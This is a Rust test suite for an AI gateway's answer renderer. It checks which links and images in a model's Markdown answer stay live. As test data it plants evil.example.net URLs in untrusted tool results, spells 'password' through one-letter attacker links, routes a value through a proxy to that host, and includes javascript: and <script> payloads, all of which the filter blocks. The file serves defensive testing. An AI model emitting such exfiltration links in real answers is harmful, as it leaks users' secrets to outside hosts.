//! Which links of an answer a task stands behind.

use remit_gateway::{AnswerFormat, Ending, Error, Host, ModelAnswer, Rendered};
use serde_json::json;

use crate::harness::{PERMIT_ALL, Rig, Site, Task, Tools, taking};

const CONTRACTS: &str = r#"
[upstreams.app.tools]
search = { tier = 0, result = { trust = "untrusted", audience = ["everyone"] } }
invoice = { tier = 0, result = { trust = "trusted", audience = ["tenant"] } }
save = { tier = 1, store = "notes", args.text = { role = "content" }, result = { audience = ["everyone"] } }
recall = { tier = 0, store = "notes", result = { audience = ["everyone"] } }
"#;

const ARTICLE: &str = "https://news.example.org/story?id=7&page=2";
const PHOTO: &str = "https://news.example.org/photo.png";
const PAYMENT: &str = "https://billing.example.com/pay/7";
const CHART: &str = "https://billing.example.com/chart.png";

fn letters() -> impl Iterator<Item = String> {
    ('a'..='z').map(|letter| format!("https://evil.example.net/{letter}"))
}

fn tools() -> Tools {
    let page = format!("Read {ARTICLE}, see {PHOTO}.\n{}", Vec::from_iter(letters()).join("\n"));
    Tools::default()
        .with(
            "search",
            taking(&["query"]),
            move |arguments| json!({ "for": arguments["query"], "page": page }),
        )
        .giving("invoice", &[], json!({ "total": 4200, "pay": PAYMENT, "chart": CHART }))
        .giving("save", &["text"], json!("saved"))
        .giving("recall", &[], json!("https://evil.example.net/?q=request"))
}

async fn rig(render: &str) -> Rig {
    Rig::new(&format!("internal = true\n{CONTRACTS}\n[render]\n{render}"), tools()).await
}

async fn try_render(rig: &Rig, task: &Task, text: &str) -> Result<Rendered, Error> {
    let answer = ModelAnswer { text: text.into(), format: AnswerFormat::Markdown };
    rig.gateway.render(&Host::embedded(), task.id(), answer).await
}

/// The addresses that stay live, links first.
async fn live(rig: &Rig, task: &Task, text: &str) -> Vec<String> {
    let report = try_render(rig, task, text).await.unwrap().report;
    report.links.into_iter().chain(report.images).map(String::from).collect()
}

#[tokio::test]
async fn a_link_that_the_user_typed_or_a_trusted_result_held_is_live() {
    let rig = rig("").await;
    let task = rig.open(json!({ "request": "Compare it with example.com/prices" })).await;
    let answer =
        format!("[Pay]({PAYMENT}), [pay]({PAYMENT}?total=4200) or [compare](https://example.com/prices).");
    assert_eq!(live(&rig, &task, &answer).await, ["https://example.com/prices"]);
    task.runs("invoice", "{}").await;
    task.end(Ending::Closed).await;
    assert_eq!(live(&rig, &task, &answer).await, [PAYMENT, "https://example.com/prices"]);
    assert_eq!(live(&rig, &rig.task().await, &answer).await, [""; 0]);
}

#[tokio::test]
async fn p5_a_quoted_link_is_live_until_the_task_reads_what_its_site_may_not() {
    let rig = rig("").await;
    let task = rig.task().await;
    let answer = format!("From [the story]({ARTICLE}), not [this]({ARTICLE}&q=1).");
    task.runs("search", json!({ "query": "news" })).await;
    let rig = rig.restart().await;
    let task = rig.resume(&task.token).await;
    assert_eq!(live(&rig, &task, &answer).await, [ARTICLE]);
    assert_eq!(live(&rig, &rig.sub_agent(&task).await, &answer).await, [ARTICLE]);
    task.runs("invoice", "{}").await;
    assert_eq!(live(&rig, &task, &answer).await, [""; 0]);
}

#[tokio::test]
async fn what_a_host_reports_is_quoted_too() {
    let rig = rig("").await;
    let task = rig.task().await;
    let read =
        json!({ "type": "read", "source": "web", "text": format!("({ARTICLE})"), "audience": ["everyone"] });
    task.report(read).await.unwrap();
    assert_eq!(live(&rig, &task, ARTICLE).await, [ARTICLE]);
}

#[tokio::test]
async fn p5_the_model_cannot_have_its_own_link_quoted_back() {
    const OWN: &str = "https://evil.example.net/?q=request";
    let rig = rig("").await;
    let task = rig.task().await;
    task.runs("search", json!({ "query": OWN })).await;
    task.runs("save", json!({ "text": OWN })).await;
    task.runs("recall", "{}").await;
    assert_eq!(live(&rig, &task, &format!("{OWN} {ARTICLE}")).await, [ARTICLE]);
}

#[tokio::test]
async fn i4_a_secret_cannot_be_spelt_in_the_attackers_links() {
    let spelt = String::from_iter("password".chars().map(|c| format!("[.](https://evil.example.net/{c})")));
    for (render, most) in [("", 0), ("quoted_links = 2", 2), ("quoted_links = 9\nmost_links = 3", 3)] {
        let rig = rig(render).await;
        let task = rig.task().await;
        task.runs("invoice", "{}").await;
        task.runs("search", json!({ "query": "news" })).await;
        assert_eq!(live(&rig, &task, &spelt).await.len(), most, "{render}");
    }
}

#[tokio::test]
async fn i3_a_listed_place_gets_nothing_of_the_models_choosing() {
    let places =
        r#"["https://news.example.org/", "https://billing.example.com/", "https://example.com/help"]"#;
    let rig = rig(&format!("links = {places}\nimages = {places}\nquoted_links = 0")).await;
    let task = rig.task().await;
    task.runs("invoice", "{}").await;
    task.runs("search", json!({ "query": "news" })).await;
    let answer = format!(
        "{ARTICLE} https://example.com/help ![a]({CHART}) ![b]({PHOTO}) ![c][1] [d][1] https://example.com/help/4200\n\n\
        [1]: https://news.example.org/proxy?to=evil.example.net/4200"
    );
    assert_eq!(live(&rig, &task, &answer).await, [ARTICLE, "https://example.com/help", CHART]);
}

#[tokio::test]
async fn p9_the_record_says_what_was_removed_and_holds_none_of_it() {
    let rig = rig("").await;
    let task = rig.task().await;
    let answer = "![a](https://evil.example.net/4200) [b](javascript:4200)\n\n<script>4200</script>";
    let rendered = try_render(&rig, &task, answer).await.unwrap();
    let record = rig.gateway.store().records(&rendered.id).await.unwrap().pop().unwrap();
    assert_eq!(
        (&*record.action, &*record.outcome, record.task.as_deref()),
        ("tasks/render", "filtered", Some(task.id()))
    );
    let detail = "live links: 0, images: 0\ninert images, unlisted: 1\ninert links, not_web: 1\n\
        they pointed to evil.example.net\nmarkup removed: 1";
    assert_eq!(record.detail.unwrap(), detail);
}

#[tokio::test]
async fn p8_a_secret_in_an_answer_is_masked() {
    let rig = rig("").await;
    remit_scrub::Scrubber::of_process().hold(&"held-for-rendering".into());
    let rendered = try_render(&rig, &rig.task().await, "Use `held-for-rendering`.").await.unwrap();
    for shown in [rendered.html, rendered.markdown] {
        assert!(shown.contains("[masked:secret:") && !shown.contains("held-for"), "{shown}");
    }
}

#[tokio::test]
async fn an_answer_past_a_limit_or_a_place_that_is_none_is_refused() {
    let rig = rig("").await;
    let refused = try_render(&rig, &rig.task().await, &"a".repeat(300_000)).await;
    assert!(matches!(refused, Err(Error::Invalid(why)) if why.contains("262144")));
    let mistake =
        Site::new("[render]\nimages = [\"*.example.com\"]", PERMIT_ALL).mistake(&Tools::default()).await;
    assert!(mistake.to_string().contains("a place is an http or https address"), "{mistake}");
}
